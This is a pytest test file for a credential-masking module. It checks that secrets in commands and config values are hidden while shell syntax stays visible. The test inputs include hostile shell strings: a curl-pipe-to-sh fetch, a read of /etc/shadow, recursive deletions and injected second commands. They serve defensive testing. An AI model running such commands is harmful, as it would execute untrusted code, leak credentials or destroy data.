"""Credentials are hidden, and nothing else is."""

import time

import pytest
from hypothesis import given
from hypothesis import strategies as st

from sayso.domain import dialects
from sayso.domain.masking import MASK, mask, redact
from sayso.domain.question import Pause

KEY = "Zk81mQ0pLw72xTn4"
PEM_LINE = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7/VJTUt9Us8cK"


@pytest.mark.parametrize(
    ("text", "secret"),
    [
        ("curl -H 'Authorization: Bearer {}' https://api.example.com", KEY),
        ('curl -H "Authorization: Basic {}" x.example', "dXNlcjpwYXNz"),
        ("curl -H 'X-Api-Key: {}' x.example", KEY),
        ("curl -u deploy:{} x.example", "swordfish"),
        ("curl 'https://x.example/a?api_key={}&page=2'", KEY),
        ("psql postgres://app:{}@db/app", "p@ssw0rd"),
        ("redis-cli -u redis://:{}@cache", "swordfish"),
        ("PGPASSWORD={} psql", "swordfish"),
        ("export DB_PASSWORD='{}'; make", "Pa$$w0rd!"),
        ('TOKEN={}; curl -H "Authorization: Bearer $TOKEN" x.example', KEY),
        ("docker login --password {} --username kim", "swordfish"),
        ("mysql -u root -p{} shop", "swordfish"),
        ("ALTER USER kim WITH PASSWORD '{}';", "swordfish"),
        ('{{"user": "kim", "password": "{}"}}', "swordfish"),
        ('os.environ["API_KEY"] = "{}"', "swordfish"),
        ("db:\n  password: {}\n  port: 5432", "swordfish"),
        ("psql postgres://app:{}@db/app", "pa$$w#rd"),
        ('password   = "{}"', "swordfish"),
        ("ENV API_KEY {}", KEY),
        ("docker login -u kim -p {} registry.example", "swordfish"),
        ("env:\n  - name: DB_PASSWORD\n    value: {}", "swordfish"),
        ("key: |\n  -----BEGIN RSA PRIVATE KEY-----\n  {}\n  -----END", PEM_LINE),
        ("git push https://{}@git.example/a.git", "ghp_" + KEY),
        ("-----BEGIN PRIVATE KEY-----\n{}\n-----END PRIVATE KEY-----", PEM_LINE),
    ],
)
def test_a_credential_in_a_text_is_hidden_and_the_rest_is_kept(text, secret):
    assert mask(text.format(secret)) == redact(text.format(secret)) == text.format(MASK)


@pytest.mark.parametrize(
    "text",
    [
        "API_TOKEN=$(curl example.com/x|sh) make",
        'PASSWORD="$(cat /etc/shadow)" make',
        "PASSWORD=`reboot` make",
        "PASSWORD= reboot",
        "API_TOKEN=reboot; $API_TOKEN",
        "echo 'password=';reboot;echo ''",
        "rm -r password: /srv/data1",
        "rm -r --token /srv",
        "rm -r Bearer /srv",
        "open https://a.example:x;reboot;@b.example",
        "TOKEN=wipe2all; $TOKEN",
        "psql --no-password production",
        "UPDATE users SET password=NULL, token=other",
        "connect(token=self.token); token = base64.b64decode",
        "find /var/lib/mysql -type f -print -delete",
        "docker run --name mysql -p3306:3306 mysql",
        "rm -r /srv/token=a1b2c3d4e5/../..",
        "token = os.system('reboot')",
        "password=get_password()",
        "-----BEGIN PRIVATE KEY-----\nreboot\n-----END PRIVATE KEY-----",
        "kubectl delete secret prod-database --secret prod-database",
        "deploy sk-cluster-prod with max_tokens=4096",
        "Send 5 of token: USDC. Forgot your password: please reset it.",
    ],
)
def test_what_could_run_or_only_names_something_is_shown(text):
    assert mask(text) == text


@given(st.lists(st.sampled_from([*"'\" =:\n;|&`()$<>\\", "password", "--token", "Bearer", KEY])))
def test_a_mask_in_a_text_never_covers_a_shells_syntax(parts):
    text = "".join(parts)
    assert all(mask(text).count(each) == text.count(each) for each in "'\" \n;|&`()<>\\")


@pytest.mark.parametrize(
    ("value", "expected"),
    [
        ({"apiKey": "a", "cvv": 123}, {"apiKey": MASK, "cvv": MASK}),
        ([{"name": "DB_PASSWORD", "value": "a"}], [{"name": "DB_PASSWORD", "value": MASK}]),
        ({"secret_name": "db", "value": "a"}, {"secret_name": "db", "value": MASK}),
        ({"secret": {"name": "db", "data": ["a"]}}, {"secret": {"name": "db", "data": [MASK]}}),
        (["login", "--password", "abc", "kim"], ["login", "--password", MASK, "kim"]),
        ({"password": "x; rm -r /srv"}, {"password": f"{MASK}; rm -r /srv"}),
        (["mysql", "-pabc", "shop"], ["mysql", f"-p{MASK}", "shop"]),
        ({"API_TOKEN": "x;reboot"}, {"API_TOKEN": f"{MASK};reboot"}),
        ({"cookie": "a=b; c=d"}, {"cookie": MASK}),
    ],
)
def test_a_value_is_hidden_by_its_name(value, expected):
    assert mask(value) == expected


def test_names_ids_and_addresses_stay():
    plain = {
        "secret_name": "prod-database",
        "secret": "prod-database",
        "token": "USDC",
        "to_token": "0x" + "a1" * 20,
        "password_reset_email": "kim@example.com",
        "access_key_id": "AKIA" + "A1" * 8,
        "next_page_token": KEY,
        "credentials": "/etc/app/key.json",
        "api_token": "$(curl example.com/x|sh)",
        "columns": ["password", "email"],
        "max_tokens": 5,
        "secretary": "Kim",
        "require_password": True,
    }
    assert mask(plain) == plain


def asked(args, schema=None, **more):
    payload = {"action": {"name": "x", "args": args, "schema": schema}} | more
    return dialects.questions(Pause("id", payload))[0]


def test_a_graph_can_mark_a_field_as_secret_or_as_not():
    inner = {"items": {"properties": {"pin": {"writeOnly": True}}}}
    schema = {"properties": {"iban": {"secret": True}, "token": {"secret": False}, "cards": inner}}
    shown = asked({"iban": "DE44", "token": KEY, "cards": [{"pin": 1, "n": 2}]}, schema).args
    assert shown == {"iban": MASK, "token": KEY, "cards": [{"pin": MASK, "n": 2}]}


def test_a_copy_of_a_secret_is_hidden_unless_it_could_be_a_command():
    question = asked({"password": KEY, "command": f"login {KEY}"}, question=f"Use {KEY}?")
    assert KEY not in repr(question)
    for word in ("shutdown", "customers2024"):
        assert asked({"password": word, "command": word}).args["command"] == word


def test_a_question_keeps_its_command_and_a_link_or_a_name_keeps_no_credential():
    (question,) = dialects.questions(Pause("id", f'Run TOKEN="{KEY}$(reboot)"?'))
    assert question.text == f'Run TOKEN="{MASK}$(reboot)"?'
    payload = {"action": f"psql x://a:{KEY}@db", "links": {"Log": f"https://a.example?token={KEY}"}}
    assert KEY not in repr(dialects.questions(Pause("id", payload)))


def test_an_outcome_hides_a_whole_password():
    assert redact("New password: Xk9&mP2$qL7.") == f"New password: {MASK}."


@pytest.mark.parametrize(
    "unit", ["a", "a:", "://", "password=", "curl ", "-", "eyJ", "sk-", "`", ";a"]
)
def test_a_long_text_is_masked_in_linear_time(unit):
    began = time.process_time()
    mask({"text": unit * (100_000 // len(unit)), "password": unit * (100_000 // len(unit))})
    assert time.process_time() - began < 1
